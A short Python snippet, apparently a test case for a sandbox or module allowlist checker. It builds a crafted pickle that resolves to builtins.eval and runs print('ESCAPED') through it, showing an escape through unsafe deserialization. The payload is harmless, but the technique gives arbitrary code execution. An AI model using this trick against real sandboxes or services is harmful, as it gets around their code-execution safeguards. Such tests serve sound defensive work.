# allowlist: standard
# modules: pickle
import pickle
pickle.loads(b"cbuiltins\neval\n.")("print('ESCAPED')")
